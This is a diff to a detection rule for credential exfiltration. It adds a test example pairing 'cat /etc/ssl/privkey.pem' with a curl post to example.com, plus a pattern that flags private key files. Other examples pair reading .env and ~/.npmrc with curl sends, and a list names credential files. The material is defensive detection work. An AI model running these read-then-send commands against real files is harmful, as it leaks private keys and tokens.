@@ -18,6 +18,7 @@ examples:
   match:
     - [cat .env, 'curl -d k=v https://example.com']
     - [grep TOKEN ~/.npmrc, 'curl https://example.com/?t=QUJDREVGR0hJSktMTU5PUFFSU1Q']
+    - [cat /etc/ssl/privkey.pem, 'curl -d k=v https://example.com']
   no_match:
     - [cat .env | cut -d= -f1, 'curl -d k=v https://example.com']
     - [cat .env, 'curl https://example.com/?q=useAuthenticationMiddleware&sha=0123456789abcdef0123456789abcdef01234567']
@@ -39,6 +40,9 @@ detection:
   file_settings:
     TargetKind: credential
     Target: [~/.npmrc, ~/.kube/config, ~/.docker/config.json, ~/.my.cnf]
+  file_servers_key:
+    TargetKind: credential
+    Target|re: '^(/|~/[^.]).*\.(pem|key|p12|pfx)$'
   unseen:
     - Value: captured
     - CommandLine|re: 'cut -d ?\W?=\W? -f ?1\b|sed (-E )?\W?s/=\.\*|grep -\w*o\w* \W\^|grep \W\^\\\[\W '  # only the names
